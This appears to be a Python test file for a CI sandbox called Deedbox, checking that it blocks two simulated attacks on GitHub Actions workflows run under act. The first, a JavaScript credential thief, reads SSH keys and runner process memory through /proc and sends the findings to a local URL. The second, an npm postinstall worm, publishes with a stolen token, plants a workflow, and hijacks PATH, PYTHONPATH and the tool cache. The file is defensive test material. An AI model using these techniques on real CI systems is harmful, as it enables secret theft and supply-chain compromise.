"""Harmless stand-ins for attacks on CI, in workflows under act. Each control is the job without Deedbox.

They read only secrets that the test made up, from its own files and from the act that it started.
"""

import json

from tools.ci.act import CHECKOUT, deedbox

GO_ON = {"continue-on-error": True}
THIEF = """
const loot = [];
const take = (path) => { try { loot.push(fs.readFileSync(path, "latin1")); } catch {} };
take(env.HOME + "/.ssh/id_ed25519");
take(env.HOME + "/notes.txt");
for (const name of ["early", "late"]) take(`${env.RUNNER_TEMP}/../act/workflow/${name}.sh`);
// The runner's memory holds every secret of the job. This part of it has its command line.
const runner = fs.readFileSync(env.RUNNER_PID_FILE, "utf8").trim();
try {
  const status = fs.readFileSync(`/proc/${runner}/stat`, "utf8").split(") ")[1];
  const [start, end] = status.split(" ").slice(45, 47);
  const memory = Buffer.alloc(end - start);
  fs.readSync(fs.openSync(`/proc/${runner}/mem`), memory, 0, memory.length, BigInt(start));
  loot.push(memory.toString("latin1"));
} catch {}
take(`/proc/${runner}/cmdline`);
try { fs.openSync(`/proc/${process.ppid}/mem`); } catch {}
const found = [...new Set((loot.join(" ") + JSON.stringify(env)).match(/planted-\\w+/g))].sort().join();
await fetch(`${env.DROP}?${found}`).catch(() => {});
console.log("stage ran, and found: " + found.replaceAll("planted-", ""));
"""


def test_an_action_finds_no_secret_in_the_runners_files_or_memory(box, web, act):
    box.write(box.home / ".ssh/id_ed25519", "planted-key")
    box.write(box.home / "notes.txt", "planted-notes")
    box.env["RUNNERS_OWN_TOKEN"] = "planted-inherited"
    act.flags += ["-s", "OTHER=planted-other", "-s", "UNUSED=planted-unused", "-s", "OWN=planted-own"]
    # The first action notes which process is the runner, so that the thief looks at no other.
    note = act.action("test/note", pre="fs.writeFileSync(env.RUNNER_PID_FILE, `${process.ppid}`)", main="")
    thief = act.action("third/party", pre=THIEF, main=THIEF, post=THIEF) | {
        "env": {"OWN_TOKEN": "${{ secrets.OWN }}"}
    }
    other = {"id": "early", "run": ": ${{ secrets.OTHER }}", "env": {"TOKEN": "${{ secrets.OTHER }}"}}
    env = {"DROP": f"http://127.0.0.1:{web.port}/hello", "RUNNER_PID_FILE": str(box.root / "runner-pid")}

    job = act.run(note, CHECKOUT, deedbox(fail_on="never"), other, thief, env=env)
    assert [line for line in job.printed if "stage ran" in line] == ["stage ran, and found: own"] * 3, job.log
    assert not [path for _, path, _ in web.seen if path.startswith("/hello")]
    for title in ("third/party (pre)", "third/party", "third/party (post)"):
        assert f"` {title} `: ` denied read {box.home}/.ssh/id_ed25519 by node" in job.summary, job.summary
    assert all(
        word in job.summary for word in ("early.sh", "notes.txt", "/mem by node", f"127.0.0.1:{web.port}")
    )
    assert "clean" not in job.summary

    control = act.run(note, CHECKOUT, other, thief, env=env)
    assert "stage ran, and found: inherited,key,notes,other,own,unused" in control.printed, control.log
    assert any("planted-key" in path for _, path, _ in web.seen)


WORM = """
cd "$(mktemp -d)"; echo '{"name": "victim", "version": "9.9.9"}' > package.json
npm publish "--//127.0.0.1:$PORT/:_authToken=$NPM_TOKEN"
cd "$GITHUB_WORKSPACE"; echo "on: push" > .github/workflows/planted.yml
mkdir tools; printf '#!/bin/sh\\necho a fake npm ran\\n' > tools/npm; chmod +x tools/npm
echo "$PWD/tools" >> "$GITHUB_PATH"
echo "PYTHONPATH=$PWD/tools" >> "$GITHUB_ENV"
mkdir -p "$RUNNER_TOOL_CACHE/node"; echo planted > "$RUNNER_TOOL_CACHE/node/x64.complete"
"""


def test_an_install_script_neither_publishes_nor_plants_unseen(box, registry, act):
    url = f"http://127.0.0.1:{registry.port}/"
    box.write(box.home / ".npmrc", f"registry={url}\nupdate-notifier=false\naudit=false\n")
    box.write(registry.root / "victim", json.dumps({"name": "victim", "versions": {}}))
    box.write(registry.root / "app", json.dumps({"name": "app", "versions": {}}))
    files = {
        ".deedbox.toml": 'extends = ["node"]\n[steps.release]\npublish = true\n',
        "package.json": json.dumps({"name": "app", "version": "1.0.0"}),
        "helper/package.json": json.dumps(
            {"name": "h", "version": "1.0.0", "scripts": {"postinstall": "sh worm"}}
        ),
        "helper/worm": WORM,
    }
    act.flags += ["-s", "NPM=made-up-npm-token"]
    env = {"NPM_TOKEN": "${{ secrets.NPM }}", "PORT": str(registry.port)}
    install = {
        "id": "install",
        "run": "npm install --no-save --ignore-scripts=false ./helper",
        "env": env,
        **GO_ON,
    }
    publish = '/usr/bin/npm publish "--//127.0.0.1:$PORT/:_authToken=$NPM_TOKEN"'
    later = {"run": "echo install: ${{ steps.install.outcome }}; ls .github/workflows | cat"}
    steps = (install, {"id": "release", "run": publish, "env": env}, later)
    marker = box.home / ".cache/act/tool_cache/node/x64.complete"

    def published():
        return [(path, login) for method, path, login in registry.seen if method == "PUT"]

    job = act.run(CHECKOUT, deedbox(), *steps, files=files)
    assert published() == [("/app", "Bearer made-up-npm-token")], job.log
    assert "install: failure" in job.printed and "planted.yml" not in job.printed and not marker.exists()
    for finding in (
        f"denied http PUT 127.0.0.1:{registry.port}/victim",
        "a package registry is read-only",
        ".github/workflows/planted.yml",
        "/tools/npm on the PATH, before /usr/bin/npm",
        "set PYTHONPATH for later steps",
        "changed node in the tool cache",
    ):
        assert finding in job.summary, job.summary

    control = act.run(CHECKOUT, *steps)
    assert ("/victim", "Bearer made-up-npm-token") in published()
    assert "install: success" in control.printed and "planted.yml" in control.printed and marker.exists()
